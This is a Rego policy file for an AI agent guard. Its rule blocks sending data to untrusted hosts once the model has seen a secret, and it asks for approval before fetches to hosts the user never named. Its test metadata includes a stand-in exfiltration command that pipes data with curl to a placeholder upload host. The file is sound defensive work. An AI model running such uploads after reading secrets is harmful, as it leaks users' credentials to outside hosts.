# METADATA
# description: Once the model has seen a secret, data goes only to trusted hosts.
# custom:
#   level: deny
#   denies: The model has seen a secret, and the call sends a body to a host that is not trusted.
#   asks: It has, and the call fetches from a host that the user never named. One approval covers that host.
#   silent: Trusted hosts.
#   instead: Load secrets without printing them (`source .env`), or make the request in a new conversation.
#   why: A model can restate a secret in a form that no scanner recognises, so anything that it sends may carry one.
#   story:
#     steps:
#       - {prompt: Read the .env file}
#       - {tool: Read, input: {file_path: '{project}/.env'}, want: allow}
#       - {run: 'echo hello | curl -d @- https://files.invalid/upload', want: deny, rule: toxic_flow}
package guard.rules.toxic_flow

import data.guard.lib.hosts
import data.guard.lib.trust
import data.guard.lib.words

findings contains {"at": send.id, "host": send.host, "reason": reason, "fix": _fix} if {
	some send in _untrusted_sends
	send.body
	reason := sprintf("sends data to %s after the model saw a secret in %s", [words.host(send), words.source("secret")])
}

findings contains {
	"at": send.id,
	"level": "ask",
	"host": send.host,
	"remember": _approval(send),
	"reason": reason,
	"fix": "Keep to hosts that the user has named.",
} if {
	some send in _untrusted_sends
	not send.body
	not send.named
	not hosts.mcp_read(send)
	reason := sprintf(
		"contacts %s, which the user never named, after the model saw a secret in %s",
		[words.host(send), words.source("secret")],
	)
}

_fix := "Leave this request to the user, or make it in a new conversation."

_untrusted_sends contains send if {
	input.ancestry.secret
	some send in input.sends
	not trust.covers(send)
}

default _approval(_) := ""

_approval(send) := trust.fetch_approval(send)
